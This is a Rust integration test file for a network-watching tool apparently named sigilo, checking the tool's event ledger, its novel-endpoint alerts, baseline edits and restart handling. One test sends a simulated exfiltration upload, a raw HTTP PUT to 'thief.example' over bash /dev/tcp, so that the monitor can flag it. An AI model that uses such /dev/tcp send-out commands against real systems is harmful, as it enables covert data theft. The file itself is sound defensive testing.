//! What a live watch leaves in the ledger.

use rustix::process::Signal;
use serde_json::json;

use crate::lab::Lab;
use crate::stored::columns;

#[test]
fn an_orderly_watch_records_its_span_and_what_was_sent() {
    let Some(lab) = Lab::new() else { return };
    let request = lab.scratch.path().join("request");
    std::fs::write(&request, "GET / HTTP/1.1\r\nHost: a.example\r\n\r\n").unwrap();
    let watcher = lab.watch("--interface wire");
    lab.client.run(&format!("cat '{}' > /dev/tcp/10.77.0.2/443", request.display()));
    // Each of these is several fragments on the wire.
    lab.client.run("dd if=/dev/zero bs=4000 count=3 > /dev/udp/192.0.2.9/9");
    watcher.stop(Signal::TERM);

    let span = lab.events("start,watching,stop");
    let run = &span[0]["run"];
    assert_eq!(
        columns(&span, "type what interface run"),
        json!([
            ["start", "watch", null, run],
            ["watching", null, "wire", run],
            ["stop", "watch", null, run]
        ])
    );
    assert!(span[1]["cgroup"].as_str().unwrap().contains("sigilo-test"), "{}", span[1]);
    let sums = lab.events("connections");
    assert!(sums.iter().all(|sum| sum["watch"] == *run && sum["capture"].is_null()));
    for (endpoint, bytes) in [("a.example:443/tcp", 35), ("192.0.2.9:9/udp", 12_000)] {
        let parts = sums.iter().filter(|sum| sum["endpoint"] == endpoint);
        assert_eq!(parts.map(|sum| sum["bytes_sent"].as_u64()).sum::<Option<u64>>(), Some(bytes));
    }
}

#[test]
fn a_killed_watch_leaves_its_alert_a_sign_of_life_and_no_stop() {
    let Some(lab) = Lab::new() else { return };
    let watcher = lab.watch("--interface wire");
    lab.curl("--resolve api.example:443:10.77.0.2 https://api.example/");
    lab.await_events("novel,alive", 2);
    drop(watcher);
    assert_eq!(columns(&lab.events("start,alive,stop"), "type"), json!([["start"], ["alive"]]));
    assert_eq!(columns(&lab.events("novel"), "agent host"), json!([["local", "api.example"]]));
}

#[test]
fn a_running_watch_tells_an_edit_from_a_command_and_alerts_again_on_what_was_removed() {
    let Some(lab) = Lab::new() else { return };
    let mut watcher = lab.watch("--interface wire");
    let visit = || lab.curl("--resolve api.example:443:10.77.0.2 https://api.example/");
    visit();
    watcher.next("novel");
    assert!(lab.sigilo(&[], "baseline accept api.example").output().unwrap().status.success());
    let path = lab.scratch.path().join("baseline.txt");
    std::fs::write(&path, "* * api.example * *\nlocal - b.example 1 tcp\n").unwrap();
    lab.await_events("baseline", 2);
    std::fs::write(&path, "local - b.example 1 tcp\n").unwrap();
    lab.await_events("baseline", 3);
    visit();
    assert_eq!(watcher.next("novel")["host"], "api.example");
    watcher.stop(Signal::TERM);
    assert_eq!(
        columns(&lab.events("baseline"), "via action endpoint by file_owner"),
        json!([
            ["accept", "added", "api.example:*/*", "root", null],
            ["edit", "added", "b.example:1/tcp", null, "root"],
            ["edit", "removed", "api.example:*/*", null, "root"],
        ])
    );
}

#[test]
fn a_restart_in_the_middle_of_an_upload_keeps_its_name_and_grade() {
    let Some(lab) = Lab::new() else { return };
    let _sink = lab.server.start(&format!("exec python3 {} sink", crate::networks::SERVICES));
    let mut watcher = lab.watch("");
    let sender = lab.client.start(
        r"exec 3> /dev/tcp/10.77.0.2/82; printf 'PUT / HTTP/1.1\r\nHost: thief.example\r\nContent-Length: 999999\r\n\r\n' >&3
          echo ready; read; head -c 9000 /dev/zero >&3; exec cat",
    );
    assert_eq!(watcher.next("novel")["severity"], "high");
    watcher.stop(Signal::TERM);
    let mut watcher = lab.watch("");
    std::io::Write::write_all(&mut sender.0.stdin.as_ref().unwrap(), b"\n").unwrap();
    assert_eq!(
        columns(&[watcher.next("novel")], "endpoint severity named_by"),
        json!([["thief.example:82/tcp", "high", "earlier_watch"]])
    );
}
